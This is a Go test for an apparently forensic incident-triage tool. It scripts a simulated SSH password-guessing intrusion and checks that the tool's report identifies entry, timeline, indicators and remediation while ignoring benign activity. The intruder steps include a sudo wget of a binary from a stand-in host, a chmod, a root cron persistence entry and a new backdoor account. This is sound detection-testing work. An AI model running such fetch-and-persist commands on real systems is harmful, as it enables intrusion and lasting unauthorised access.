package incident_test

import (
	"testing"
	"time"

	"github.com/daubert-dfir/daubert/internal/testkit/scenetest"
)

func TestAGuessedSSHPasswordAndWhatFollowed(t *testing.T) {
	for _, audit := range []scenetest.Audit{scenetest.Enriched, scenetest.Raw, scenetest.NoAudit} {
		t.Run(string(audit), func(t *testing.T) {
			h := scenetest.New(false).Linux("web01", audit)
			owner := h.SSH("deploy", office)
			owner.AddUser("intern")
			owner.Exit()
			h.Wait(time.Hour)
			colleague := h.SSH("ops", "10.1.0.51")

			h.At(11 * time.Hour)
			h.Guess(40, "deploy", intruder)
			s := h.SSH("deploy", intruder)
			s.Enter("id")
			s.Enter("sudo", "wget", "https://cdn.sync.example/syncd", "-O", "/usr/local/bin/syncd")
			colleague.Enter("sudo", "systemctl", "restart", "nginx")
			colleague.Enter("wget", "https://mirror.example/notes.txt")
			s.Enter("sudo", "chmod", "+x", "/usr/local/bin/syncd")
			s.Enter("sudo", "sh", "-c", "echo '*/10 * * * * root /usr/local/bin/syncd' > /etc/cron.d/syncd")
			s.AddUser("support")
			s.Exit()
			h.At(11*time.Hour + 10*time.Minute)
			h.Cron("/usr/local/bin/syncd")
			h.Cron("/usr/sbin/logrotate /etc/logrotate.conf")
			h.Wait(time.Hour)
			h.SSH("deploy", office).Enter("sudo", "apt-get", "upgrade")

			c := triage(t, h.Scene)
			c.wantIncidents(1)
			c.wantIn(c.question("entry").Short, "guessing", "deploy", "SSH", intruder)
			c.wantIn(c.question("start").Short, "2025-03-03 11:00:00")
			c.wantIn(c.question("last").Short, "2025-03-03 11:10:00")
			c.wantIn(c.Summary.Text, "account support", "cron")
			c.wantIn(c.answer("persistence"), "support", "/etc/cron.d/syncd")
			c.wantIn(c.indicators(), intruder, "https://cdn.sync.example/syncd", "path /usr/local/bin/syncd")
			c.wantIn(c.remediation(), "Block "+intruder, "password of deploy", "Disable the account support")
			told := c.indicators() + c.remediation() + c.answer("scope") + c.story()
			c.wantNotIn(told, "intern ", "ops", office, "nginx", "mirror.example", "logrotate", "apt-get")
			if result := c.audit(); !result.Verified {
				t.Error(result.Failures)
			}
		})
	}
}
